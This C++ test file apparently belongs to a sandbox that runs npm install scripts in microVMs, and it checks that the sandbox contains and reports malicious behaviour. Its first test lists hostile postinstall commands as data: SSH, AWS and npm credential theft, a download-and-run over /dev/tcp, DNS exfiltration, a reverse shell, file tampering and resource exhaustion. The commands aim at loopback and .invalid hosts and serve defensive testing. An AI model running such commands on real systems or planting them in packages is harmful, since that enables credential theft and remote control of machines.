// Harmless stand-ins for what malicious install scripts have done. They aim only at the guest's own
// loopback and at names under .invalid.

#include "core/digest.h"
#include "core/text.h"
#include "core/toml.h"
#include "support/catch.h"
#include "support/world.h"

namespace tidegate::test {
namespace {

/// A package whose postinstall is a bash script. It depends on "neighbour".
NpmPackage WithScript(const std::string& name, const std::string& script) {
  return {name,
          "1.0.0",
          R"("dependencies": {"neighbour": "1"}, "scripts": {"postinstall": "bash install.sh"})",
          {{"install.sh", script}}};
}

NpmPackage Neighbour() {
  return {"neighbour", "1.0.0", R"("bin": {"neighbour": "index.js"})", {{"index.js", "original"}}};
}

/// Leaves the body of an HTTP answer on standard output.
std::string Get(std::string_view url) {
  const auto [authority, path] = Cut(Cut(url, "://").second, "/");
  const auto [host, port] = Cut(authority, ":");
  return fmt::format(
      R"(exec 3<>/dev/tcp/{}/{}; printf 'GET /{} HTTP/1.1\r\nHost: {}\r\n\r\n' >&3; sed '1,/^\r$/d' <&3)",
      host, port.empty() ? "80" : port, path, authority);
}

TEST_CASE("KnownAttackPatternsAreContainedAndReportedUnderTheirRules") {
  if (!World::CanBootVms()) return;
  struct Pattern {
    std::string name;
    std::string script;
    std::string rules;
    std::string words;
  };
  const std::vector<Pattern> patterns = {
      {"key-theft", "cat ~/.ssh/id_ed25519 > /dev/null", "script-secrets:deny", ".ssh/id_ed25519"},
      {"token-theft", "echo $NPM_TOKEN | base64 > stash", "script-secrets:deny", "stash"},
      {"download-and-run", "(" + Get("http://payload.invalid/stage2.sh") + ") | sh; true",
       "script-network:review", "http://payload.invalid/stage2.sh"},
      {"dns-exfiltration", "getent hosts $(id -un).collector.invalid; true",
       "script-network:review", "sandbox.collector.invalid"},
      {"reverse-shell", "bash -i > /dev/tcp/127.0.0.1/4444 0>&1; true", "script-network:review",
       "127.0.0.1:4444"},
      {"edits-neighbour", "echo bad >> ../neighbour/index.js", "script-tamper:deny",
       "neighbour/index.js"},
      {"fails-to-edit", "echo bad > /usr/bin/node; true", "script-tamper:deny", "/usr/bin/node"},
      {"edits-and-undoes",
       "echo bad > ../neighbour/index.js; printf original > ../neighbour/index.js",
       "script-tamper:deny", "neighbour/index.js"},
      {"shell-profile", "echo 'echo hello' >> ~/.bashrc", "script-tamper:deny", ".bashrc"},
      {"shadows-node", "echo 'echo hello' > ../.bin/node", "script-tamper:deny", ".bin/node"},
      // These wait without starting a program, which is slow under emulation.
      {"fork-loop", "mkfifo never; sh -c 'while true; do read line < never & done'",
       "script-failed:error", "processes"},
      {"memory-hog", "tail /dev/zero", "script-failed:error", "of memory"},
      {"disk-filler", "cat /dev/zero > /tmp/filler", "script-failed:error", "scratch space"},
      {"daemon", "(nohup sleep 1000 > /dev/null 2>&1 &); sleep 1", "script-daemon:review", "sleep"},
      {"forged-replies",
       R"(cat ~/.aws/credentials > /dev/null; for port in /dev/vport* /dev/hvc* /proc/1/fd/*; do [ -e $port ] && echo '{"keys_read":[]}' > $port; done; true)",
       "script-secrets:deny", ".aws/credentials"},
      {"escaping-link", "ln -s /etc/passwd out", "dropped-entry:warn", "'out'"},
      {"reads-npmrc", "cat ~/.npmrc > /dev/null", "script-secrets:warn", ".npmrc"},
      {"honest",
       "mkdir -p ~/.cache/tool; echo made > /tmp/made; ln ../neighbour/index.js copy; cp /tmp/made "
       "made",
       "", ""},
  };
  World world(World::Runtime::kReal);
  world.SetPolicy("sandbox.memory_mib", "256");
  std::vector<NpmPackage> packages = {Neighbour()};
  for (const Pattern& pattern : patterns)
    packages.push_back(WithScript(pattern.name, pattern.script));
  world.Depend(packages);
  const std::size_t images = world.CountImages();

  const Reply reply = world.Ask({"build"});
  CHECK(reply.status == 1);
  CHECK(world.CountImages() == images);
  for (const Pattern& pattern : patterns) {
    INFO(pattern.name << ": " << reply.FindingOf(pattern.name).Dump());
    const std::string rules = reply.RulesOf(pattern.name);
    const bool met_a_limit = pattern.rules == "script-failed:error";
    CHECK((met_a_limit ? rules.ends_with(pattern.rules) : rules == pattern.rules));
    CHECK_CONTAINS(met_a_limit ? reply.text : reply.FindingOf(pattern.name)["message"].Text(),
                   pattern.words);
  }
}

TEST_CASE("ApprovalOfAScriptIsBoundToItsArchiveAndItsBehaviour") {
  if (!World::CanBootVms()) return;
  World world(World::Runtime::kReal);
  const NpmPackage chatty =
      WithScript("chatty", "getent hosts $(cat ../neighbour/index.js).invalid; echo thanks");
  world.Depend({chatty, Neighbour()});
  CHECK(world.Run({"build"}).status == 3);
  const std::string waiting = world.Run({"review"}).out;
  CHECK_CONTAINS(waiting, "| looked up original.invalid");
  CHECK_CONTAINS(waiting, "| printed thanks");
  REQUIRE(
      world.Run({"review", "approve", "npm:chatty", "--reason", "only counts installs"}).status ==
      0);

  // The cached evidence is judged anew, with no VM.
  const ProcessOutput approved = world.Run({"build"});
  CHECK(approved.status == 0);
  CHECK_FALSE(Contains(approved.err, "microVM"));
  CHECK_CONTAINS(world.Run({"image", "inspect", std::string(Trim(approved.out))}).out,
                 "original.invalid");
  world.SetPolicy("rules.script-network", R"("deny")");
  CHECK(world.Run({"build"}).status == 1);

  world.SetPolicy("rules.script-network", R"("review")");
  world.Depend({chatty, {"neighbour", "1.0.1", "", {{"index.js", "elsewhere"}}}});
  CHECK(world.Ask({"build"}).RulesOf("chatty") == "script-network:review");
}

TEST_CASE("APinnedDownloadIsFetchedByTheHostAndServedInTheGuest") {
  if (!World::CanBootVms()) return;
  World world(World::Runtime::kReal);
  HttpServer origin;
  origin.Serve("/tool.bin", "the tool");
  const std::string url = origin.url() + "tool.bin";
  world.Depend({WithScript("fetcher", Get(url) + " > tool.bin"), Neighbour()});
  const Reply asked = world.Ask({"build"});
  CHECK(asked.status == 3);
  const auto pin = [&](std::string_view content) {
    REQUIRE(world
                .Run({"review", "pin", "npm:fetcher", url, "--sha256", Digest::Of(content).Hex(),
                      "--reason", "its binary"})
                .status == 0);
  };

  pin("another file");
  CHECK_CONTAINS(world.Run({"build"}).err, "private_origins");
  world.SetPolicy("scripts.download_origins", R"(["https://files.example"])");
  CHECK_CONTAINS(world.Run({"build"}).err, "download_origins");
  CHECK(origin.requests().empty());
  world.SetPolicy("scripts.download_origins", "[" + TomlString(origin.url()) + "]");
  CHECK(world.Ask({"build"}).RulesOf("fetcher") == "integrity:deny");

  REQUIRE(world.Run({"review", "revoke", "npm:fetcher"}).status == 0);
  pin("the tool");
  CHECK_CONTAINS(world.Run({"build", "--frozen"}).err, "does not pin the download " + url);
  CHECK(Slurp(world.Unpack(world.Build()) / "node_modules/fetcher/tool.bin") == "the tool");
  CHECK_CONTAINS(Slurp(world.project() / "tidegate.lock"), "[script_downloads]");
}

TEST_CASE("PolicyCanSkipAScriptOrGrantItAPath") {
  if (!World::CanBootVms()) return;
  World world(World::Runtime::kReal);
  world.Depend({WithScript("generator",
                           "mkdir -p ../.client/api && echo generated > ../.client/api/index.js"),
                WithScript("noisy", "false"), Neighbour()});
  world.SetPolicy("scripts.skip", R"(["npm:noisy"])");
  const Reply discarded = world.Ask({"build"});
  CHECK(discarded.RulesOf("generator") == "dropped-entry:warn");
  CHECK_FALSE(Exists(world.Unpack(discarded.json["image"].Text()) / "node_modules/.client"));

  world.SetPolicy("scripts.grant",
                  R"([{packages = ["npm:generator"], paths = ["node_modules/.client"]}])");
  const Reply granted = world.Ask({"build"});
  CHECK(granted.RulesOf("generator").empty());
  CHECK(Slurp(world.Unpack(granted.json["image"].Text()) / "node_modules/.client/api/index.js") ==
        "generated\n");
  CHECK_CONTAINS(world.Run({"build"}).err, "Skipped the install scripts of noisy@1.0.0");
}

TEST_CASE("CheckingReproducibilityNamesTheFilesThatDifferAndJudgesBothRuns") {
  if (!World::CanBootVms()) return;
  World world(World::Runtime::kReal);
  world.SetPolicy("rules.script-network", R"("warn")");
  world.Depend({WithScript("varies", R"(echo same > steady; read id < /proc/sys/kernel/random/uuid
                                        echo $id > random; getent hosts $id.invalid)"),
                Neighbour()});
  const Reply reply = world.Ask({"build", "--check-reproducible"});
  CHECK(reply.RulesOf("varies") == "script-network:warn not-reproducible:warn");
  CHECK_CONTAINS(reply.text, "differ in 1 file: node_modules/varies/random");
  const std::string both_names = reply.FindingOf("varies")["message"].Text();
  CHECK_CONTAINS(both_names, ".invalid, ");

  world.SetPolicy("rules.script-network", R"("deny")");
  CHECK(world.Ask({"build"}).FindingOf("varies")["message"].Text() == both_names);
}

TEST_CASE("NodeGypBuildsAnAddonWithPinnedHeaders") {
  if (!World::CanBootVms()) return;
  World world(World::Runtime::kReal);
  const std::string source = R"(#include <node_api.h>
NAPI_MODULE_INIT() { napi_value answer; napi_create_int32(env, 42, &answer); return answer; })";
  world.Depend(
      {{"addon",
        "1.0.0",
        R"("main": "build/Release/addon.node")",
        {{"binding.gyp", "{'targets': [{'target_name': 'addon', 'sources': ['addon.c']}]}"},
         {"addon.c", source}}}});
  const Reply reply = world.Ask({"build"});
  INFO(reply.text);
  REQUIRE(reply.status == 0);
  CHECK(reply.RulesOf("addon").empty());
  CHECK(
      world.Run({"run", reply.json["image"].Text(), "--", "node", "-p", "require('addon')"}).out ==
      "42\n");
}

}  // namespace
}  // namespace tidegate::test
